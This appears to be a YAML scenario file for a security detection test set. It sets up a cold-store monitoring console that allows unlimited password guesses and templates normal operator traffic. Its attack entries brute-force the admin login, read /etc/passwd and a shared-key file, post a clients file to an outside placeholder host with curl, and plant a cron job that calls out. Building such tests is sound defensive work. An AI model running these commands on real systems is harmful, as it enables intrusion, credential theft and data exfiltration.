title: A cold store's console that allows any number of password guesses
weakness: unrestricted authentication attempts
cwe: 307
closed_by: Four failures in a row lock an account, which then answers as if to a wrong password.
split: validation
values:
  root: "/srv/@{pick('coldstore', 'chillers', 'frostwatch')}"
  data: "/var/lib/@{pick('coldchain', 'probes', 'plantroom')}"
  console: "@{pick('console', 'ops', 'panel')}"
  admin: "@{pick('admin', 'administrator', 'manager')}"
  admin_password: "@{pick('changeme1', 'Passw0rd', 'admin2024', 'welcome123')}"
  common: "123456 password letmein qwerty admin tomcat s3cret admin123 111111 default root abc123"
  fitter: "@{person()}"
  fitter_password: "@{word()}-@{word()}-@{number(10, 99)}"
  keeper: "@{person()}"
  keeper_password: "@{word()}.@{hex(6)}"
  rooms: "freezer@{number(1, 4)} chiller@{number(1, 4)} dock@{number(1, 4)}"
  modem_file: "/etc/@{word()}/@{pick('vpn', 'modem', 'scada')}.secrets"
  shared_key: "@{hex(24)}"
  clients_file: "@{data}/@{pick('client-rates', 'contracts', 'consignors')}.csv"
  client: "@{word()}-foods-@{number(100, 999)}"
  # Starts another request on the same connection, with the same cookies and user agent.
  then: "--next -K /root/.curlrc -b /dev/null @{monitor.http.url}/@{console}"
  first: "curl -b /dev/null @{monitor.http.url}/@{console}"
hosts:
  monitor:
    accounts: ["@{fitter}", "@{keeper}"]
    copies:
      app/Console.java: "@{root}/WEB-INF/src/Console.java"
    files:
      "@{root}/index.html": "<h1>@{organisation} cold store</h1>\n"
      "@{root}/rooms.json": '{"freezer": -@{number(18, 25)}, "chiller": @{number(2, 5)}}'
      "@{modem_file}": "psk=@{shared_key}\n"
      "@{clients_file}": "client,rate\n@{client},@{number(20, 90)}\n"
      "@{data}/probes.conf": "interval=60\ncalibration=@{hex(24)}\n"
    setup: |
      install -d -o tomcat @{data}/rounds /var/spool/cron/crontabs
      @[ for room in rooms.split() ]
      printf '06:00,@{number(-24, 4)}.@{number(0, 9)}\n07:00,@{number(-24, 4)}.@{number(0, 9)}\n' >@{data}/@{room}.csv
      @[ endfor ]
    services:
      http: {server: tomcat, settings: {root: "@{root}"}}
  alarms:
    network: outside
    traced: false
    files: {/srv/files/alive: ""}
    services:
      http: {server: partner}
  remote:
    network: outside
    traced: false
    files: {/srv/files/index.html: ""}
    services:
      http: {server: partner}
housekeeping: ["@{root}/*"]
attack_count: 77
ordinary_between: 5
pace_ms: 34

ordinary:
  wall_display:
    weight: 2
    run: >-
      curl -f @{monitor.http.url}/
      @[ for each in range(number(1, 4)) ]@{monitor.http.url}/rooms.json?at=@{number(1000, 99999)} @[ endfor ]
  missing_chart:
    weight: 0.3
    run: curl @{monitor.http.url}/charts/@{pick(rooms.split())}-week@{number(1, 52)}.png
  sign_in:
    weight: 0.5
    vary:
      login: &login "@{pick('user=' ~ fitter ~ '&pass=' ~ fitter_password, 'user=' ~ keeper ~ '&pass=' ~ keeper_password)}"
    run: "@{first}/login -d '@{login}'"
  mistype:
    look_alike: true
    vary: {login: *login}
    run: >-
      @{first}/login -d '@{pick(login[:-1], login ~ login[-1])}' @{then}/login -d '@{login}'
      @{then}/view -d file=@{data}/@{pick(rooms.split())}.csv
  run_check:
    look_alike: true
    weight: 1.5
    vary:
      login: *login
      readings: "@{data}/@{pick(rooms.split())}.csv"
      call: >-
        run -d 'cmd=@{pick('tail -n1 ' ~ readings, 'cat ' ~ readings, 'ls ' ~ data ~ '/rounds', 'date -u')}'
        @{pick('', '', '-d quiet=1')}
    run: &operate "@{first}/login -d '@{login}' @{then}/@{call}"
  view_settings:
    look_alike: true
    vary:
      login: *login
      call: "view -d file=@{data}/@{pick('probes.conf', 'probes.conf', pick(rooms.split()) ~ '.csv', 'defrost.csv')}"
    run: *operate
  test_alarm_line:
    look_alike: true
    vary: {login: *login, call: "heartbeat -d url=@{alarms.http.url}/alive"}
    run: *operate
  send_readings:
    look_alike: true
    weight: 0.7
    vary:
      login: *login
      call: "run -d 'cmd=curl -sd @@{data}/@{pick(rooms.split())}.csv @{alarms.http.url}/readings/' -d quiet=1"
    run: *operate
  log_round:
    look_alike: true
    vary:
      login: *login
      call: >-
        append -d file=@{data}/rounds/@{pick(rooms.split())}.txt
        -d 'line=@{pick('* door seal failed, replaced', 'defrost every */6 h is fine', 'admin office has the spare key')} (@{number(1, 28)}/@{number(1, 12)})'
    run: *operate

attacks:
  guess_in_vain:
    summary: Tries common passwords on the administrator's account, and none is right.
    tactic: credential_access
    technique: T1110.001
    vary:
      # Four different passwords.
      guesses: &guesses >-
        @[ set start, stride = number(0, 11), pick(1, 5, 7, 11) ]@[ for each in range(4) ]@{then if each else first}/login
        -d 'user=@{admin}&pass=@{common.split()[(start + each * stride) % 12]}' @[ endfor ]
    run: "@{guesses}"
    sign: &sign "user=@{admin}&pass="
    repeats: 4
  run_quietly:
    summary: Guesses the password, then runs a command whose output is discarded.
    tactic: initial_access
    technique: T1078.001
    vary:
      guesses: *guesses
      command: "@{pick('whoami', 'groups', 'hostname')}"
      call: "run -d cmd=@{command} -d quiet=1"
    run: &break_in "@{guesses} @{then}/login -d 'user=@{admin}&pass=@{admin_password}' @{then}/@{call}"
    sign: *sign
    repeats: 4
    operation: {relation: PROCESS_EXEC, shows: ["bin/@{command}"]}
  call_outside:
    summary: Guesses the password, then points the heartbeat at a host outside.
    tactic: discovery
    technique: T1016.001
    vary:
      guesses: *guesses
      call: "heartbeat -d url=@{remote.http.url}/@{pick('', '?' ~ word(), '?' ~ word())}"
    run: *break_in
    sign: *sign
    repeats: 4
    operation: {relation: NET_CONNECT, shows: ["@{remote.address}:@{remote.http.port}"]}
  list_accounts:
    summary: Guesses the password, then lists the local accounts.
    tactic: discovery
    technique: T1087.001
    after: [run_quietly]
    vary:
      guesses: *guesses
      command: "@{pick('getent passwd', 'head -n3 /etc/passwd', 'grep sh /etc/passwd')}"
      call: "run -d 'cmd=@{command}'"
    run: *break_in
    sign: *sign
    repeats: 4
    operation: &started {relation: PROCESS_EXEC, shows: ["@{command}"]}
    consequence: {relation: NET_SEND, shows: ["root:x:0:0"]}
  view_key:
    summary: Guesses the password, then views the file with the site's shared key.
    tactic: credential_access
    technique: T1552.001
    after: [run_quietly]
    vary: {guesses: *guesses, call: "view -d file=@{modem_file}"}
    run: *break_in
    sign: *sign
    repeats: 4
    operation: {relation: FILE_OPEN, shows: ["@{modem_file}"]}
    consequence: {relation: NET_SEND, shows: ["@{shared_key}"]}
  send_clients:
    summary: Guesses the password, then posts the clients' rates to a host outside.
    tactic: exfiltration
    technique: T1048.003
    after: [call_outside]
    vary:
      guesses: *guesses
      command: "curl -sd @@{clients_file} @{remote.http.url}/@{word()}"
      call: "run -d 'cmd=@{command}' -d quiet=1"
    run: *break_in
    sign: *sign
    repeats: 4
    operation: *started
    consequence: {relation: NET_SEND, shows: ["@{client}"]}
  schedule_call:
    summary: Guesses the password, then adds a cron line that would call a host outside.
    tactic: persistence
    technique: T1053.003
    after: [call_outside]
    vary:
      guesses: *guesses
      call: >-
        append -d file=/var/spool/cron/crontabs/tomcat
        -d 'line=*/@{number(2, 30)} * * * * curl -s @{remote.http.url}/@{word()}'
    run: *break_in
    sign: *sign
    repeats: 4
    operation: {relation: FILE_OPEN, shows: [crontabs/tomcat]}
    consequence: {relation: FILE_WRITE, shows: [crontabs/tomcat]}
